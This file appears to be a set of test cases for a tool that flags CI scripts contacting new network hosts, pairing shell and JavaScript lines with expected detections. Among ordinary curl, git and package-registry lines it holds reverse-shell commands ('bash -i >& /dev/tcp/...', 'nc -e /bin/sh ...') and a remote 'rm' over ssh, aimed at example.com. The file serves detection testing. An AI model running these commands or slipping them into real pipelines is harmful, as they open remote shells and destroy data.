cases:
  - name: a command contacts a host, or points a tool at one
    before: {.gitlab-ci.yml: "a: {script: sh ci/a.sh}"}
    each alone:
      - {write: ci/a.sh, content: "curl -X POST -H 'Referer: https://example.org' -d a.b https://example.com/a", effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'git clone git@example.com:a/b.git', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'git remote add other https://example.com/a.git', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'ssh -p 22 me@example.com rm /etc/a', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'scp a me@example.com:/srv', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'echo hi > /dev/tcp/example.com/80', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'npm ci --registry=https://example.com', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'pip install -r a.txt --extra-index-url https://example.com/simple', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'GOPROXY=https://example.com,direct go build', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'curl -d hi "$WEBHOOK"', effects: [new-host at 1]}

  - name: look-alikes
    before: {.gitlab-ci.yml: "a: {script: sh ci/a.sh}"}
    each alone:
      - {write: ci/a.sh, content: 'curl http://127.0.0.1:80 http://localhost/a "http://[::1]:80"; nc -l 80', effects: []}
      - {write: ci/a.sh, content: 'echo https://example.com; open https://example.com; HOMEPAGE=https://example.com make', effects: []}
      - {write: ci/a.sh, content: 'command -v curl; curl --version; git push origin v1.2:v1; git clone . a', effects: []}

  - name: programs
    before: {.gitlab-ci.yml: "a: {script: node ci/a.js}"}
    each alone:
      - {write: ci/a.js, content: 'await fetch(`https://example.com/${id}`)', effects: [new-host example.com at 1]}
      - {write: ci/a.js, content: "const docs = 'https://example.com'; console.log(docs)", effects: []}

  - name: less usual forms in a shell
    before: {.gitlab-ci.yml: "a: {script: sh ci/a.sh}"}
    each alone:
      - {write: ci/a.sh, content: 'bash -i >& /dev/tcp/example.com/80 0>&1', effects: [new-host example.com at 1]}
      - {write: ci/a.sh, content: 'nc -e /bin/sh example.com 80', effects: [new-host example.com at 1]}
